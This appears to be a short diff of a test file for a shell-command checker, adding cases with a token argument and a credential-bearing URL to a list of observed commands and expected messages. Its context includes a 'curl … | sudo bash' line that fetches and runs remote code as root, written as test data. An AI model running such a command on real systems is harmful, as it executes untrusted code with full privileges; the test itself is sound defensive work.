@@ -18,6 +18,8 @@ const DECODE = "it decodes text and runs it";
 const U = "https://example.invalid";
 
 const OBSERVED = [
+  ["node --token a.secret", "the script is missing"],
+  ["https://me:secret@example.invalid/x", "the script is missing"],
   ["sh gone.sh", "the script is missing (home/app/gone.sh)"],
   ...[
     `curl ${U} | sudo bash -s -- x`,
